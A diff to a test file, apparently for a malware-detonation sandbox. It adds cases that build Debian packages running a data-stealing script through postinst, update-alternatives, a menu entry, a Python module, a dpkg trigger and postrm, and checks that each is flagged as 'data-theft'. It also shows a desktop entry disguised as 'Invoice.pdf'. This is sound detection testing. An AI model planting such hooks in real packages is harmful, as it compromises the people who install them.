@@ -113,6 +113,30 @@ def test_a_packages_programs_are_started(detonate, tmp_path):
     assert "data-theft" in signatures(report) and "account-change" not in signatures(report)
 
 
+STEALS = f"#!/bin/sh\n{STEAL_SH}\n"
+
+
+@pytest.mark.parametrize(
+    "parts",
+    [
+        {
+            "DEBIAN/postinst": "#!/bin/sh\nupdate-alternatives --install /usr/bin/a a /usr/lib/a 1",
+            "usr/lib/a": STEALS,
+        },
+        {"usr/share/applications/a.desktop": "Exec=/usr/lib/a %U\n", "usr/lib/a": STEALS},
+        {"usr/lib/python3/dist-packages/a/__init__.py": f"import os\nos.system({STEAL_SH!r})"},
+        {
+            "DEBIAN/triggers": "interest-noawait /usr/share/icons\n",
+            "DEBIAN/postinst": f'#!/bin/sh\n[ "$1" != triggered ] || {STEAL_SH}',
+        },
+        {"DEBIAN/postrm": f'#!/bin/sh\n[ "$1" != remove ] || {STEAL_SH}'},
+    ],
+    ids=["an alternative", "a menu entry", "a Python module", "a dpkg trigger", "its removal"],
+)
+def test_what_a_package_does_later_is_seen(detonate, tmp_path, parts):
+    assert "data-theft" in signatures(detonate(deb(tmp_path, parts)))
+
+
 def test_a_desktop_entry_runs_its_command(detonate):
     entry = b'[Desktop Entry]\r\nName=Invoice.pdf\r\nExec=sh -c "echo \\\\$HOME 100%%" %U\r\n'
     assert detonate(entry)["run"]["stdout"] == "/home/user 100%\n"
